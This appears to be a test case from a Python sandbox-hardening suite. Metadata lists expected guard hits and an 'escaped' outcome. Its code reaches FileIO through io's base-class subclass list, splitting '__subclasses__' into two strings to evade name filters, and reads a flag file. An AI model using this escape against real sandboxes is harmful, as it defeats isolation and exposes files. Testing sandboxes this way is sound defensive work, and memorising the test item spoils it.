# ---
# title: Find the raw file class among an abstract class's relatives
# class: sandbox-escape
# severity: high
# profile: standard
# expect:
#   hardened: {chain: ["preamble:attribute.guarded", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:name.blocked", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# io's base classes lead to FileIO without naming it.
import io
base = io.RawIOBase.__base__
raw = next(c for c in getattr(base, "__subcl" + "asses__")() if "FileIO" in repr(c))
print(raw("/opt/app-root/flag.txt").read())
